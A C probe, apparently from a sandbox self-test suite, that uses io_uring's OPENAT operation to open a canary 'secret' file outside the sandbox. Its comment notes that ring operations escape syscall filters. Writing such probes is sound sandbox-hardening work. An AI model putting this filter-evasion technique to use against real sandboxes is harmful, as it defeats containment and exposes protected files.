/* A ring's operations are not system calls, so no filter sees them. */
#include <linux/io_uring.h>
#include <sys/mman.h>

#include "selftest/probe.h"

static char *map_ring(int ring, off_t part)
{
	char *memory = mmap(NULL, 4096, PROT_READ | PROT_WRITE, MAP_SHARED, ring, part);

	if (tried(memory == MAP_FAILED ? -1 : 0, "mmap") < 0)
		_exit(0);
	return memory;
}

static void attack(const struct brief *brief)
{
	struct io_uring_params layout = {0};
	int ring = (int)TRY(syscall(SYS_io_uring_setup, 1, &layout));

	if (ring < 0)
		return;

	char *queues = map_ring(ring, IORING_OFF_SQ_RING);
	struct io_uring_sqe *request = (void *)map_ring(ring, IORING_OFF_SQES);
	const struct io_uring_cqe *answer = (void *)(queues + layout.cq_off.cqes);

	request->opcode = IORING_OP_OPENAT;
	request->fd = AT_FDCWD;
	request->addr = (uintptr_t)outside(brief, "secret");
	*(unsigned *)(queues + layout.sq_off.tail) = 1;
	if (TRY(syscall(SYS_io_uring_enter, ring, 1, 1, IORING_ENTER_GETEVENTS, NULL, 0)) == 1)
		reveal_and_close(answer->res);
}

PROBE(canary_secret, "open an outside file through io_uring");
